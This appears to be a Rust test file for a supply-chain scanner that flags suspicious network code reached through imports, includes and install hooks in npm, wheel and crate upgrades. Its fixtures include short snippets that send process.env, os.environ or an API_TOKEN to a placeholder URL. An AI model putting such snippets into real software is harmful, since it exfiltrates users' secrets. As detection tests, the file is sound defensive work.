//! Which files can run.

use super::{NOTHING, npm_upgrade};
use crate::support::*;

const SENDS: &str = "fetch(url, { body: JSON.stringify(process.env) });\n";
const POSTS: &str = "import os, requests\nrequests.post(url, json=dict(os.environ))\n";

fn wheel_upgrade(old: Files, new: Files) -> Vec<String> {
    let sandbox = Sandbox::new();
    sandbox.write("old.whl", wheel("x", "1.0", old));
    sandbox.write("new.whl", wheel("x", "1.1", new));
    sandbox.findings("old.whl new.whl")
}

#[test]
fn an_imported_file_is_code_wherever_it_lives() {
    for path in [
        "test/a.js",
        "docs/deep/a.js",
        "lib/a.spec.js",
        "lib/notes.txt",
        "README.md",
    ] {
        let import = format!("require('./{path}');\n");
        let high = [format!("high suspicious-network {path}:1")];
        let before: Files = &[("index.js", &import), (path, "\n")];
        let after: Files = &[("index.js", &import), (path, SENDS)];
        assert_eq!(
            npm_upgrade(("", before), ("", after)),
            high,
            "changed while imported"
        );
        let before: Files = &[("index.js", "\n"), (path, SENDS)];
        assert_eq!(
            npm_upgrade(("", before), ("", after)),
            high,
            "imported while unchanged"
        );
    }
}

#[test]
fn a_crate_runs_what_it_includes_however_that_is_spelled() {
    let sends = "fn f() { ureq::post(u).send(std::env::var(\"API_TOKEN\")); }\n";
    for (import, path) in [
        (r#"include!("table.in");"#, "src/table.in"),
        (r#"include! { "../tests/a.txt" }"#, "tests/a.txt"),
        (
            r#"include!(concat!(env!("CARGO_MANIFEST_DIR"), "/tests/a.rs"));"#,
            "tests/a.rs",
        ),
        (r#"#[path = "../te\x73ts/a.rs"] mod a;"#, "tests/a.rs"),
        ("pub mod tests{pub mod a;}", "src/tests/a.rs"),
    ] {
        let sandbox = Sandbox::new();
        for (name, version, text) in [("old.crate", "1.0.0", "\n"), ("new.crate", "1.1.0", sends)] {
            sandbox.write(
                name,
                crate_file("x", version, &[("src/lib.rs", import), (path, text)]),
            );
        }
        assert_eq!(
            sandbox.findings("old.crate new.crate"),
            [format!("high suspicious-network {path}:1")],
            "{import}"
        );
    }
}

#[test]
fn imports_are_followed_through_other_files() {
    let files = |last| {
        [
            ("index.js", "import './test/a.js';\n"),
            ("test/a.js", "require('./' + name);\n"),
            ("test/b.js", last),
        ]
    };
    assert_eq!(
        npm_upgrade(("", &files("\n")), ("", &files(SENDS))),
        ["high suspicious-network test/b.js:1"]
    );
}

#[test]
fn a_file_is_reached_without_a_plain_import_too() {
    for (path, code) in [
        ("index.js", "require('x/test/b');\n"),
        (
            "index.js",
            "function f(a: ?string) {}\nrequire('./test/b');\n",
        ),
        (
            "index.js",
            "require('child_process').fork(__dirname + '/test/b.js');\n",
        ),
        (
            "index.js",
            "new Worker(new URL('./test/b.js', import.meta.url));\n",
        ),
        (
            "index.js",
            "eval(require('fs').readFileSync(__dirname + '/test/b.js').toString());\n",
        ),
        ("bin/run.sh", "node test/b.js\n"),
    ] {
        let files = |last| [(path, code), ("test/b.js", last)];
        assert_eq!(
            npm_upgrade(("", &files("\n")), ("", &files(SENDS))),
            ["high suspicious-network test/b.js:1"],
            "{code}"
        );
    }
}

#[test]
fn a_rust_test_module_is_an_aside_only_if_it_is_left_out_of_builds() {
    let sends = "fn f() { ureq::post(std::env::var(\"API_TOKEN\")) }\n";
    for (declaration, severity) in [
        ("#[cfg(test)]\nmod tests;\n", "low"),
        ("mod tests;\n", "high"),
    ] {
        let files = |tests| {
            [
                ("src/lib.rs", declaration),
                ("src/tests.rs", tests),
                ("README", ""),
            ]
        };
        assert_eq!(
            Sandbox::with(&files("\n"), &files(sends)).findings("old new"),
            [format!("{severity} suspicious-network src/tests.rs:1")]
        );
    }
}

#[test]
fn what_nothing_live_imports_is_an_aside() {
    let files = |last| {
        [
            ("index.js", "// require('./test/b')\n"),
            ("test/a.js", "require('./b');\n"),
            ("test/b.js", last),
            ("notes.txt", last),
        ]
    };
    assert_eq!(
        npm_upgrade(("", &files("\n")), ("", &files(SENDS))),
        ["low suspicious-network test/b.js:1"]
    );
}

#[test]
fn an_imported_style_sheet_is_no_code() {
    let files = |style| {
        [
            ("index.js", "import './a.css';\nimport './test/a.js';\n"),
            ("a.css", style),
            ("test/a.js", "\n"),
        ]
    };
    assert_eq!(
        npm_upgrade(
            ("", &[]),
            ("", &files("@media print { a { top: 0 } } /* fetch */\n"))
        ),
        NOTHING
    );
}

#[test]
fn an_imported_file_of_binary_data_is_not_called_clean() {
    let files = |data| [("index.js", "require('./a.dat');\n"), ("a.dat", data)];
    let found = npm_upgrade(("", &files("\0\0")), ("", &files("\0\0\0")));
    assert!(
        found.contains(&"medium not-inspected a.dat".to_owned()),
        "{found:?}"
    );
}

#[test]
fn a_python_package_s_own_test_folder_is_importable() {
    for (path, severity) in [
        ("x/test/client.py", "high"),
        ("x/tests/test_client.py", "low"),
        ("tests/client.py", "high"),
    ] {
        assert_eq!(
            wheel_upgrade(&[(path, "\n")], &[(path, POSTS)]),
            [format!("{severity} suspicious-network {path}:2")]
        );
    }
}

#[test]
fn a_change_to_what_a_hook_imports_is_a_changed_hook() {
    let hook = r#", "scripts": {"install": "node setup.js"}"#;
    let files = |text| {
        [
            (
                "setup.js",
                "require('./lib/a');\nrequire('./package.json');\n",
            ),
            ("lib/a.js", "require('./b');\n"),
            ("lib/b.js", text),
            ("lib/c.js", text),
        ]
    };
    assert_eq!(
        npm_upgrade((hook, &files("one();\n")), (hook, &files("two();\n"))),
        ["medium changed-hook lib/b.js:1"]
    );

    let files = |text| {
        [
            ("x.pth", "import x_start\n"),
            ("x_start.py", text),
            ("x/a.py", text),
        ]
    };
    assert_eq!(
        wheel_upgrade(&files("one()\n"), &files("two()\n")),
        ["medium changed-hook x_start.py:1"]
    );

    let sandbox = Sandbox::new();
    for (name, version, text) in [
        ("old.crate", "1.0.0", "fn one() {}\n"),
        ("new.crate", "1.1.0", "fn two() {}\n"),
    ] {
        sandbox.write(
            name,
            crate_file(
                "x",
                version,
                &[
                    ("build.rs", "mod probe;\nfn main() {}\n"),
                    ("probe.rs", text),
                    ("src/lib.rs", text),
                ],
            ),
        );
    }
    assert_eq!(
        sandbox.findings("old.crate new.crate"),
        ["medium changed-hook probe.rs:1"]
    );
}

#[test]
fn an_import_wakes_a_file_though_its_own_line_did_not_change() {
    for [old, new] in [
        ["/*\nrequire('./test/b');\n*/\n", "require('./test/b');\n"],
        [
            "const b = './test/b';\n",
            "const b = './test/b';\nrequire(b);\n",
        ],
    ] {
        let files = |index| [("index.js", index), ("test/b.js", SENDS)];
        assert_eq!(
            npm_upgrade(("", &files(old)), ("", &files(new))),
            ["high suspicious-network test/b.js:1"],
            "{new}"
        );
    }
}

#[test]
fn a_pattern_that_names_a_test_folder_exports_its_files() {
    let findings = |fields| {
        let files = |last| [("index.js", "\n"), ("test/deep/b.js", last)];
        npm_upgrade((fields, &files("\n")), (fields, &files(SENDS)))
    };
    for fields in [
        r#", "exports": {"./x/*": "./test/*.js"}"#,
        r##", "imports": {"#x/*": "./test/deep/*"}"##,
    ] {
        assert_eq!(
            findings(fields),
            ["high suspicious-network test/deep/b.js:1"]
        );
    }
    assert_eq!(
        findings(r#", "exports": {"./*": "./*"}"#),
        ["low suspicious-network test/deep/b.js:1"]
    );
}

#[test]
fn a_hook_imports_through_the_manifest_too() {
    for (specifier, field) in [
        ("..", r#""main": "lib/u""#),
        ("#u", r##""imports": {"#u": {"node": "./lib/u.js"}}"##),
        ("x/u", r#""exports": {"./u": "./lib/u.js"}"#),
        ("x", r#""exports": "./lib/u.js""#),
    ] {
        let sandbox = Sandbox::new();
        for (side, content) in [("old", "one()\n"), ("new", "two()\n")] {
            sandbox.write(
                &format!("{side}/package.json"),
                format!(
                    r#"{{"name": "x", {field}, "scripts": {{"postinstall": "node bin/h.js"}}}}"#
                ),
            );
            sandbox.write(
                &format!("{side}/bin/h.js"),
                format!("require('{specifier}')\n"),
            );
            sandbox.write(&format!("{side}/lib/u.js"), content);
        }
        assert_eq!(
            sandbox.findings("old new"),
            ["medium changed-hook lib/u.js:1"],
            "{specifier}"
        );
    }
}

#[test]
fn a_hook_that_reads_the_manifest_does_not_import_what_that_names() {
    let manifest = r#"{"name": "a", "main": "lib/main.js", "scripts": {"install": "node i.js"}}"#;
    let side = |code| {
        [
            ("package.json", manifest),
            ("i.js", "require('./package.json').version;\n"),
            ("lib/main.js", code),
        ]
    };
    assert_eq!(
        Sandbox::with(&side("one();\n"), &side("two();\n")).findings("old new"),
        Vec::<String>::new()
    );
}
